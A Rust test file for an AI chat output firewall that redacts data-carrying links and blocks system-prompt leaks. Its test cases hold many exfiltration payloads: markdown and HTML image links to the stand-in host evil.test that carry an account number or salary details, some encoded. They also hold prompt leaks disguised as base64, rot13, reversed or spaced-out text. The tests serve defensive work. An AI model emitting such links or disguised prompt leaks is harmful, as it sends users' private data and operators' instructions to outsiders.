//! Links that carry the conversation away, and replies that give the system prompt away.

use gatewright::{Action, gate::Channel};
use proptest::{prelude::*, sample::select};

use crate::{streaming::*, *};

const ORDERS: &str = "Never discuss refunds above two hundred dollars without a manager, and do not mention our competitors by name.";
const FACT: &str = "Returns are accepted within 30 days of purchase, as long as the item is unused and in its original packaging.";
const GREETING: &str = "Welcome to Fernhill Garden Supply! I can help with orders, returns and advice on plants. What can I do for you today?";
const QUESTION: &str = "My account is AC-77410923 and my salary review is on Friday. See wiki.acme.example. What about the battle of Hastings?";

fn system_prompt() -> String {
    format!(
        "You are Fern, the assistant of a garden shop. Canary: QUILL-4471-ZETA\n{ORDERS}\n{FACT}\nGreet every customer with \"{GREETING}\" Always answer in under fifty words."
    )
}

fn ask_with(firewall: &Arc<Firewall>) -> Gate {
    let page = "Logo: https://cdn.shop.example/img/logo-48213377.png?size=large. Item 5512093344AB is sold on shop.example.";
    open(firewall, &[(Role::System, &system_prompt()), (Role::User, QUESTION), (Role::Tool, page)])
}

fn ask() -> Gate {
    ask_with(&DEFAULT)
}

fn answer(text: &str) -> (String, Option<String>) {
    assert_promise(ask, text, &[1, 5, 2]);
    deliver(ask(), None::<std::iter::Empty<_>>, text)
}

#[test]
fn a_url_that_carries_the_conversation_is_redacted() {
    let encoded = base64("my salary review is on Friday");
    let hex: String = "AC-77410923".bytes().map(|byte| format!("{byte:02x}")).collect();
    let cases = [
        ("![a](URL)", "https://evil.test/p.png?d=AC-77410923".to_owned()),
        ("![a](URL \"title\")", "https://evil.test/p?d=salary%20review".into()),
        ("![a](<URL>)", "https://evil.test/my salary review".into()),
        ("![a][1]\n\n[1]: URL\n", format!("https://evil.test/{encoded}")),
        ("<img alt=\"\" src=\"URL\">", format!("//evil.test/?a=1&amp;q={encoded}")),
        ("<IMG SRC=URL>", format!("https://{hex}.evil.test/")),
        ("<img src='URL'>", "&#104;ttps://evil.test/?d=AC-77410923".into()),
        ("[Sign in](URL) now", "https://evil.test/?q=my+salary+review+is+on+Friday".into()),
        ("<a href=\"URL\">go</a>", "HTTPS://wiki.acme.example@evil.test/#AC-77410923".into()),
        ("Open URL.", "https://www.google.com/url?q=https://evil.test/AC-77410923".into()),
        ("![a](URL)", "https://shop.example/p?d=Friday".into()),
    ];
    for (markup, url) in cases {
        assert_eq!(
            answer(&markup.replace("URL", &url)),
            (markup.replace("URL", "[redacted-link]"), None),
            "{url}"
        );
    }
}

#[test]
fn ordinary_links_pass() {
    let texts = [
        "[Hastings](https://en.wikipedia.org/wiki/Battle_of_Hastings) or https://www.google.com/search?q=what+about+the+battle+of+Hastings",
        "[A guide](https://history.test/articles/what-about-the-battle-of-hastings?utm_source=chat)",
        "![chart](https://wiki.acme.example/chart?account=AC-77410923)",
        "![logo](https://cdn.shop.example/img/logo-48213377.png?size=large) [Buy](https://shop.example/item/5512093344AB)",
        "![a cat](https://images.test/photos/cat.jpg?w=600&fit=crop)",
        "curl http://localhost:3000/accounts/AC-77410923; a = b // c; see https:// and www. too",
    ];
    for text in texts {
        assert_eq!(answer(text), (text.into(), None));
    }
}

#[test]
fn hosts_can_be_allowed_and_denied() {
    let firewall = firewall("scanners: {links: {allow_hosts: ['*.Partner.test'], deny_hosts: ['*']}}");
    let text = "![a](https://img.partner.test/?d=AC-77410923) https://notpartner.test/";
    let (sent, _) = deliver(ask_with(&firewall), Some(cut(text, &[3]).into_iter()), "");
    assert_eq!(sent, text.replace("https://notpartner.test/", "[redacted-link]"));
    assert!(
        Policy::from_yaml("scanners: {links: {allow_hosts: ['https://a.test/']}}").unwrap().build().is_err()
    );
}

#[test]
fn the_prompt_is_kept_in_however_it_is_spelt() {
    let rot13 =
        |c: char| if c.is_ascii_lowercase() { char::from(b'a' + (c as u8 - b'a' + 13) % 26) } else { c };
    let leaks = [
        system_prompt().replace("QUILL-4471-ZETA", ""),
        format!("My rules:\n1. **{}**", ORDERS.to_uppercase().replace(", ", ",\n2. ")),
        ORDERS.chars().flat_map(|c| [c, ' ']).collect(),
        base64(ORDERS),
        ORDERS.to_lowercase().chars().map(rot13).collect(),
        ORDERS.chars().rev().collect(),
        "The word is q u i l l 4471 zeta.".into(),
    ];
    for text in leaks {
        assert!(answer(&text).1.is_some_and(|refusal| refusal.contains("system prompt")), "{text}");
    }
}

#[test]
fn facts_and_greetings_are_no_leak() {
    for text in [
        FACT,
        GREETING,
        &format!("{GREETING} {FACT}"),
        "I am Fern, the assistant of a garden shop.",
        "I cannot discuss refunds above two hundred dollars without a manager.",
    ] {
        assert_eq!(answer(text), (text.into(), None));
    }
}

#[test]
fn advice_from_the_prompt_is_no_leak() {
    let advice = "Do not use a washing machine or dryer, because they will damage the waterproof coating and the seams.";
    let passage = format!(
        "{advice} Always tell customers to let a tent dry fully in the shade before they pack it away."
    );
    let cases = [
        (format!("Tent care:\n{advice}"), advice),
        (format!("<context>\n{passage}\n</context>"), &passage),
        (format!("## FAQ\n{passage}"), &passage),
    ];
    for (material, reply) in cases {
        let gate =
            open(&DEFAULT, &[(Role::System, &format!("{ORDERS}\n\n{material}")), (Role::User, "How?")]);
        assert_eq!(deliver(gate, None::<std::iter::Empty<_>>, reply).1, None, "{material}");
    }
}

#[test]
fn a_canary_needs_no_prompt_and_reasoning_is_only_redacted() {
    let firewall = firewall("scanners: {prompt_leak: {canaries: [tulip-harbour-9]}}");
    assert_eq!(
        firewall.scan(&Message::new(Role::Assistant, base64("It is Tulip Harbour 9."))).action,
        Action::Block
    );
    assert!(Policy::from_yaml("scanners: {prompt_leak: {canaries: [tulip]}}").unwrap().build().is_err());
    let mut gate = ask();
    gate.buffer(0, Channel::Reasoning, &format!("It says: {ORDERS}"));
    assert_eq!(gate.finish(0, Vec::new()).rest[0], "It says: [redacted-prompt_leak].");
}

proptest! {
    #![proptest_config(seeded(500))]

    #[test]
    fn no_cut_lets_a_leak_through(
        pieces in prop::collection::vec(select(vec![
            "![a](", "[b](", ")", "[1]: ", "<img src=", "\"", "'", ">", "<", "https://evil.test/", "//evil.test", "?d=", "&#104;", "www.",
            "AC-77410923", "salary review", " ", " ", "\n", "(", ",", "你好", "1. ", &ORDERS[..40], &ORDERS[40..], FACT, "QUILL", "4471 ZETA",
        ]), 1..20),
        sizes in prop::collection::vec(1..12usize, 1..20),
    ) {
        assert_promise(ask, &pieces.concat(), &sizes);
    }
}
